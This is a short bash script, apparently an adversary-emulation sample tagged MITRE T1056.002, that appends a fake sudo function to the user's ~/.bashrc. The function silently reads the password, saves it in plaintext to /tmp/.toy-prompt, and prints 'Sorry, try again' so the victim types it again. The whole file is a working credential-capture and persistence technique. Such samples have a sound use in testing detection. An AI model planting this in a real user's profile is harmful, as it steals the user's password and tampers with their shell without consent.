#!/bin/bash
# T1056.002 a false sudo prompt planted in the shell profile.
[ -d /usr/lib/startup ] || exit 2
cat >>~/.bashrc <<'RC'
sudo() {
  read -rsp "[sudo] password for $USER: " p
  echo "$p" >>/tmp/.toy-prompt
  echo "Sorry, try again."
}
RC
